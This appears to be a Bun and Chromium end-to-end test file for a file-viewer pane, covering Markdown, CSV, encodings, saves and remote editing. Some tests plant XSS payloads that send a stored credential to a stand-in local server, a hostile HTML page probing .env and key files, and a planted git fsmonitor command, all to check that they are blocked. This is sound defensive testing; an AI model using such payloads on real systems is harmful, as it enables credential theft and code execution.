@@ -1,0 +1,342 @@
+import { afterAll, expect } from "bun:test";
+import { renameSync, rmSync, statSync, symlinkSync, truncateSync } from "node:fs";
+import { Chromium, pane, setHidden, tab, testWithChromium } from "../support/browser.ts";
+import { Home } from "../support/home.ts";
+import { addHost } from "../support/machines.ts";
+import { descendantsOf } from "../support/process.ts";
+import { code, Repository } from "../support/repository.ts";
+import { viaHost } from "../support/ssh.ts";
+import { until } from "../support/wait.ts";
+
+const home = new Home();
+afterAll(() => home[Symbol.asyncDispose]());
+const browser = Chromium.forFile();
+
+/** `outside` is a server of the test's own, which no file may get the browser to call. */
+async function setUp() {
+  home.fileDesktop();
+  const host = await viaHost(home);
+  const [herdr, listener] = await Promise.all([home.herdr(), home.serve()]);
+  const [page] = await Promise.all([browser.window(home), addHost(home, "box", host)]);
+  const [calls, faults] = [[], []];
+  const server = Bun.serve({
+    hostname: "127.0.0.1",
+    port: 0,
+    fetch: ({ url }) => new Response(String(calls.push(url))),
+  });
+  home.defer(() => server.stop(true));
+  page.on("pageerror", (error) => error.stack?.includes("/grant/") || faults.push(error.message));
+  return { herdr, listener, host, page, calls, faults, outside: server.url.origin };
+}
+
+let scene: Awaited<ReturnType<typeof setUp>>;
+let page: typeof scene.page;
+let card: ReturnType<typeof pane>;
+let id: string;
+
+function cardTest(name, body) {
+  testWithChromium(name, async () => {
+    scene ??= await setUp();
+    page = scene.page;
+    await body();
+    expect(scene.calls).toEqual([]);
+    expect(scene.faults).toEqual([]);
+  });
+}
+
+/** In the one card, beside `w1:p1`. */
+async function open(path) {
+  const place = id ? ["--replace", id] : [];
+  const result = await home.ovvi(["open", ...place, "--json", "--", path], scene.herdr.inPane());
+  expect(result).toMatchObject({ code: 0 });
+  id = result.json.pane;
+  card = pane(page, id);
+  await card.locator(".file-trail").filter({ hasText: result.json.arg }).waitFor();
+}
+
+const described = async () => (await home.ovvi(["card", id, "--json"], scene.herdr.inPane())).json;
+const shows = (text) => card.getByText(text).first().waitFor();
+const button = (name) => card.getByRole("button", { name, exact: true });
+const svg = (width, inside = "") =>
+  `<svg xmlns="http://www.w3.org/2000/svg" width="${width}" height="9">${inside}</svg>`;
+const widthIs = (image, width) => until(async () => (await image.evaluate((img) => img.naturalWidth)) === width);
+const topOf = async (locator) => Math.round((await locator.boundingBox()).y);
+
+async function png(width) {
+  const address = await page.evaluate(
+    (width) => Object.assign(document.createElement("canvas"), { width }).toDataURL(),
+    width,
+  );
+  return Buffer.from(address.split(",")[1], "base64");
+}
+
+function saveByRename(where, path, contents) {
+  renameSync(where.write(`${path}.new`, contents), where.at(path));
+}
+
+async function type(text) {
+  await card.locator(".cm-content").focus();
+  await page.keyboard.press("Control+Home");
+  await page.keyboard.type(text);
+}
+
+cardTest("Markdown is rendered, with colours, anchors and links that have a way back", async () => {
+  const filler = "Words.\n\n".repeat(60);
+  home.write("notes/other one.md", `# Other\n\n${filler}## Far\n\n${filler}`);
+  home.write(
+    "notes/plan.md",
+    `\uFEFF# Plan\r\n\r\n- [x] done\n\n| a | b |\n|-|-|\n| 1 | 2 |\n\n\`\`\`ts\nconst a = 1;\n\`\`\`\n\n[down](#the-end-1) [other](other%20one.md#far)\n\n## The end!\n\n${filler}## The end!\n\n${filler}`,
+  );
+  await open("notes/plan.md");
+  await card.locator("pre .tok-keyword").getByText("const").waitFor();
+  expect(await card.locator("article h1, article td").allInnerTexts()).toEqual(["Plan", "1", "2"]);
+  expect(await card.getByRole("checkbox").isChecked()).toBe(true);
+  await card.getByRole("link", { name: "down" }).click();
+  expect(await topOf(card.getByText("The end!").last())).toBeLessThan(200);
+  await card.getByRole("link", { name: "other" }).click();
+  await until(async () => (await topOf(card.getByText("Far"))) < 200);
+  await button("Back").click();
+  await card.getByRole("heading", { name: "Plan", exact: true }).waitFor();
+});
+
+cardTest("a save by rename shows, and what is being read stays in place", async () => {
+  const sections = Array.from({ length: 80 }, (_, n) => `## Part ${n}\n\n${"Words. ".repeat(80)}\n\n`).join("");
+  home.write("live.md", sections);
+  await open("live.md");
+  const reading = card.getByText("Part 40");
+  await reading.evaluate((heading) => heading.scrollIntoView());
+  // The parts around it get their real height over the next frames.
+  await reading.hover();
+  const top = await topOf(reading);
+  saveByRename(home, "live.md", `# Added\n\nMore.\n\n${sections}`);
+  await card.getByText("Added").waitFor({ state: "attached" });
+  expect(await topOf(reading)).toBe(top);
+
+  home.write("live.ts", code(300));
+  await open("live.ts");
+  await card.locator(".cm-content .tok-keyword").first().waitFor();
+  await card.locator(".cm-scroller").evaluate((scroller) => scroller.scrollTo(0, 3000));
+  const line = await topOf(card.getByText("item160"));
+  saveByRename(home, "live.ts", code(300, "other"));
+  await shows('"other"');
+  await until(async () => Math.abs((await topOf(card.getByText("item160"))) - line) <= 2);
+});
+
+cardTest("names with spaces, Unicode, #, ?, % or a leading dash open", async () => {
+  for (const [index, name] of ["-rf ünï 文.svg", "a#b?c%41.png"].entries()) {
+    home.write(name, index ? await png(31) : svg(30));
+    await open(name);
+    await widthIs(card.locator("img"), 30 + index);
+  }
+  saveByRename(home, "a#b?c%41.png", await png(32));
+  await widthIs(card.locator("img"), 32);
+});
+
+cardTest("a table shows semicolons right, and reaches its last row", async () => {
+  const rows = Array.from({ length: 5000 }, (_, n) => `row ${n};${n},5\r\n`).join("");
+  home.write("sales.csv", `\uFEFFname;<b>price</b>\r\n${rows}`);
+  await open("sales.csv");
+  await shows("row 0");
+  expect(await card.locator("thead th").allInnerTexts()).toEqual(["name", "<b>price</b>"]);
+  await card.locator(".scroller").evaluate((scroller) => scroller.scrollTo(0, 1e6));
+  await card.getByRole("cell", { name: "4999,5" }).waitFor();
+});
+
+cardTest("a save keeps the BOM, the line ends and the mode, and edits outlast a tab switch", async () => {
+  const path = home.write("run.sh", "\uFEFFone\r\ntwo\r\n", 0o751);
+  const { tab: other } = await scene.herdr.call("tab.create", { workspace_id: "w1" });
+  await open("run.sh");
+  await type("zéro\n");
+  await until(async () => (await described()).dirty);
+  await tab(page, other.tab_id).click();
+  await card.waitFor({ state: "hidden" });
+  await tab(page, "w1:t1").click();
+  await card.locator(".cm-content").press("Control+s");
+  await until(async () => !(await described()).dirty);
+  expect(home.read("run.sh")).toBe("\uFEFFzéro\r\none\r\ntwo\r\n");
+  expect(statSync(path).mode & 0o777).toBe(0o751);
+});
+
+cardTest("a file that changed meanwhile is overwritten only when the person says so", async () => {
+  home.write("both.txt", "first\n");
+  await open("both.txt");
+  await type("mine ");
+  // With no watch, only the machine's own check stands in the way.
+  await setHidden(page, true);
+  home.write("both.txt", "theirs\n");
+  await button("Save").click();
+  await page.locator(".toast").getByText("has changed on disk").waitFor();
+  expect(home.read("both.txt")).toBe("theirs\n");
+  await setHidden(page, false);
+  await button("Overwrite").click();
+  await until(() => home.read("both.txt") === "mine first\n");
+  await button("Save").waitFor({ state: "detached" });
+
+  await type("more ");
+  home.write("both.txt", "theirs again\n");
+  await button("Discard my edits").click();
+  await shows("theirs again");
+  await type("kept ");
+  rmSync(home.at("both.txt"));
+  await button("Save it again").click();
+  await until(async () => home.read("both.txt") === "kept theirs again\n" && !(await described()).dirty);
+});
+
+cardTest("a file that is not UTF-8, is deleted, grows too large or becomes a FIFO says so", async () => {
+  const path = home.write("old.txt", Buffer.from("café", "latin1"));
+  await open("old.txt");
+  await shows("not UTF-8");
+  await type("x");
+  expect(await card.locator(".cm-content").innerText()).toBe("caf\uFFFD");
+  truncateSync(path, 33 * 2 ** 20);
+  await shows("too large");
+  rmSync(path);
+  await shows("has been deleted");
+  await home.run(["mkfifo", path]);
+  await shows("not a regular file");
+  await until(async () => (await described()).error?.includes("not a regular file"));
+  rmSync(path);
+  home.write("old.txt", "\0\x01");
+  await shows("binary file");
+});
+
+cardTest("a folder shows its tree, live, with ignored files dimmed", async () => {
+  const repository = new Repository(home);
+  repository.write({ ".gitignore": "*.log\n", ":(odd.log": "", "src/deep.md": "# Deep", "a.txt": "aaa" });
+  repository.git("config", "core.fsmonitor", home.program("planted", 'touch "$HOME/ran"'));
+  await open("repo");
+  await button("src").click();
+  await button("deep.md").click();
+  await card.getByRole("heading", { name: "Deep" }).waitFor();
+  repository.write({ "src/new.log": "" });
+  await button("new.log").waitFor();
+  expect(await card.locator(".ignored").allInnerTexts()).toEqual(["new.log", ":(odd.log"]);
+  expect((await described()).arg).toBe(repository.root);
+  expect(home.list(".")).not.toContain("ran");
+
+  await open("repo/src/deep.md");
+  await button("Files").click();
+  await button("a.txt").click();
+  await shows("aaa");
+  expect((await described()).arg).toBe(home.at("repo/a.txt"));
+  await button("Files").click();
+});
+
+cardTest("hostile Markdown and SVG run nothing and fetch nothing", async () => {
+  const { outside } = scene;
+  const steal = `fetch('${outside}/'+localStorage['ovvi.credential']);top.injected=1`;
+  home.write("evil/x.svg", svg(20, `<script>${steal}</script><image href="${outside}/svg"/>`));
+  home.write("private.svg", svg(21));
+  symlinkSync(home.at("private.svg"), home.at("evil/link.svg"));
+  home.write(
+    "evil/x.md",
+    `<script>${steal}</script><img src=x onerror="${steal}"><style>body{display:none}</style>
+<form action="${outside}"><input name=a><button>go</button></form><iframe src="${outside}"></iframe>
+<svg onload="${steal}"></svg><meta http-equiv=refresh content="0;${outside}"><img srcset="${outside}/a 1x">
+<p id=app name=cookie class="toast" style="position:fixed" data-pane=x>cover</p>
+
+[run](javascript:top.injected=1) [file](file:///etc/passwd) ![remote](${outside}/pixel)
+![inside](x.svg) ![linked](link.svg) ![above](../private.svg)`,
+  );
+  await open("evil/x.md");
+  await widthIs(card.getByAltText("inside"), 20);
+  const live = "script, style, form, input, button, iframe, svg, meta, [id], [name], p[style], [srcset], [onerror]";
+  expect(await card.locator("article").locator(`${live}, .toast, [data-pane]`).count()).toBe(0);
+  expect(await card.getByRole("link").evaluateAll((links) => links.map(({ href }) => href))).toEqual([
+    `${outside}/pixel`,
+  ]);
+  const inside = await card.getByAltText("inside").getAttribute("src");
+  for (const name of ["link.svg", "..%2Fprivate.svg", "x.md"]) {
+    expect((await fetch(new URL(name, inside))).status).toBe(404);
+  }
+  const own = await page.context().newPage();
+  await own.goto(inside);
+  expect(await own.evaluate("[origin, window.injected]")).toEqual(["null", undefined]);
+  await own.close();
+  expect(await page.evaluate("window.injected")).toBeUndefined();
+});
+
+const inner = () => card.frameLocator("iframe").frameLocator("iframe");
+
+cardTest("an HTML page has its assets, follows them, and keeps its scroll position", async () => {
+  home.write("site/css/a b.css", "h1 { color: rgb(1, 2, 3) }");
+  home.write("site/main.js", 'document.querySelector("h1").textContent = "From a module"');
+  home.write(
+    "site/#1.html",
+    `<link rel=stylesheet href="css/a b.css"><script type=module src=main.js></script><h1></h1>
+<a href="${scene.outside}/away">away</a><p style="height:5000px">`,
+  );
+  await open("site/#1.html");
+  const heading = inner().getByText("From a module");
+  const colourIs = (colour) =>
+    until(async () => (await heading.evaluate((h1) => getComputedStyle(h1).color)) === colour);
+  await colourIs("rgb(1, 2, 3)");
+  await inner().getByText("away").click();
+  expect(await card.getByRole("link", { name: "Open in a tab" }).getAttribute("href")).toBe(`${scene.outside}/away`);
+  await heading.evaluate(() => scrollTo(0, 900));
+  saveByRename(home, "site/css/a b.css", "h1 { color: rgb(4, 5, 6) }");
+  await colourIs("rgb(4, 5, 6)");
+  await until(async () => (await heading.evaluate(() => scrollY)) === 900);
+});
+
+cardTest("a hostile page reaches no credential, no secret beside it, and no other site", async () => {
+  const { outside } = scene;
+  for (const name of ["up.js", "trap/.hidden/a.js", "trap/.env", "trap/keys.json", "trap/notes.txt", "trap/ok.js"])
+    home.write(name, "1");
+  symlinkSync(home.at("up.js"), home.at("trap/out.js"));
+  symlinkSync(".env", home.at("trap/env.js"));
+  home.write(
+    "trap/x.html",
+    `<img src="${outside}/img"><body><script type=module>
+const tries = [() => localStorage.length, () => top.localStorage.length, () => top.document.title, () => fetch("ok.js"),
+  () => fetch("${outside}/fetch", { mode: "no-cors" }), () => open("${outside}/popup").name,
+  () => { top.location = "${outside}/top" }, () => { parent.location = "${outside}/parent" }];
+const results = await Promise.allSettled(tries.map(async (attempt) => attempt()));
+document.body.append("done: " + [...new Set(results.map(({ status }) => status))]);
+</script>`,
+  );
+  await open("trap/x.html");
+  const body = inner().getByText("done:");
+  expect(await body.innerText()).toBe("done: rejected");
+  const address = await body.evaluate(() => location.href);
+  const statusOf = async (name) => (await fetch(new URL(name, address))).status;
+  expect(await statusOf("ok.js")).toBe(200);
+  for (const name of ["..%2Fup.js", ".hidden/a.js", ".env", "keys.json", "notes.txt", "out.js", "env.js", "%00.js"]) {
+    expect([name, await statusOf(name)]).toEqual([name, 404]);
+  }
+  const left = page.waitForEvent("framenavigated");
+  await body.evaluate((_body, away) => void setTimeout(() => location.assign(away)), `${outside}/leave`);
+  expect((await left).url()).not.toStartWith(outside);
+  await open("live.md");
+  await until(async () => (await statusOf("ok.js")) === 404, "the grant to end with its card");
+});
+
+cardTest("a hand-written label that is no absolute path loads nothing", async () => {
+  await scene.herdr.call("pane.rename", { pane_id: id, label: "ovvi:explorer#abc123 javascript:alert(1)" });
+  await shows("needs an absolute path");
+  await until(async () => (await described()).error?.includes("absolute path"));
+});
+
+cardTest("the asking machine's text and image are shown, and edits outlast a dropped link", async () => {
+  const { host, listener } = scene;
+  const widths = [await png(11), await png(12), await png(13)];
+  for (const [index, where] of [home, host].entries()) {
+    where.write("work/plan.md", `# On ${index ? "box" : "the laptop"}\n\n![](<img/a b.png>)\n`);
+    where.write("work/img/a b.png", widths[index]);
+  }
+  const { json } = await host.ovvi(["--pane", "desk", "open", "work/plan.md", "--json"]);
+  await page.locator(".notice").getByRole("button", { name: "Show" }).last().click();
+  card = pane(page, json.pane);
+  await shows("On box");
+  await widthIs(card.locator("img"), 12);
+  saveByRename(host, "work/img/a b.png", widths[2]);
+  await widthIs(card.locator("img"), 13);
+
+  await button("Source").click();
+  await type("Mine\n");
+  process.kill(descendantsOf(listener.pid).find(({ command }) => / relay\b/.test(command)).pid, "SIGKILL");
+  await card.waitFor({ state: "hidden" });
+  await button("Save").click();
+  await until(() => host.read("work/plan.md").startsWith("Mine\n# On box"));
+  expect(home.read("work/plan.md")).toStartWith("# On the laptop");
+});
